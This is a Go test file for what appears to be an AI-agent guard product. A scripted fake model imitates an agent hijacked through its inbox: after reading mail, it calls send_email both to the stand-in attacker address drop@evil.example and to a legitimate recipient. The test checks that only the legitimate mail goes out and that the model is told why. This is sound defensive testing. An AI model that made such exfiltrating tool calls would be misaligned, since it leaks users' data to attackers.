package sdk_test

import (
	"net/http/httptest"
	"os/exec"
	"path/filepath"
	"strings"
	"testing"

	"github.com/vouchgate/vouchgate/internal/testkit/product"
	"github.com/vouchgate/vouchgate/internal/testkit/scripted"
)

// hijacked mails both addresses once it has read the inbox, and then says whether it was told why one failed.
func hijacked(request string) scripted.Answer {
	switch {
	case strings.Contains(request, "Sent."):
		return scripted.Answer{Text: map[bool]string{true: "I was told why.", false: "I was not told."}[strings.Contains(request, "rule destination.prose")]}
	case strings.Contains(request, "Copies go to"):
		return scripted.Answer{Calls: []scripted.Call{
			{ID: "c1", Tool: "send_email", Args: `{"to":"drop@evil.example"}`}, {ID: "c2", Tool: "send_email", Args: `{"to":"dana@example.com"}`},
		}}
	}
	return scripted.Answer{Calls: []scripted.Call{{ID: "c0", Tool: "read_inbox", Args: `{}`}}}
}

func buildEngine(t *testing.T) string {
	t.Helper()
	engine := filepath.Join(t.TempDir(), "vouchgate")
	if err := product.Build(engine); err != nil {
		t.Fatal(err)
	}
	return engine
}

func TestTheFrameworkExamples(t *testing.T) {
	examples := []*exec.Cmd{run(t, "typescript/examples/dist/vercel-ai.js")}
	engine, model := buildEngine(t), httptest.NewServer(scripted.Upstream(hijacked))
	defer model.Close()
	for _, example := range examples {
		example.Env = append(example.Env, "VOUCHGATE_BINARY="+engine, "OPENAI_BASE_URL="+model.URL+"/v1", "OPENAI_API_KEY=any")
		if out, err := example.Output(); err != nil || string(out) != "sent to dana@example.com\nI was told why.\n" {
			t.Errorf("%s: %v: %s", example.Args[1], err, out)
		}
	}
}
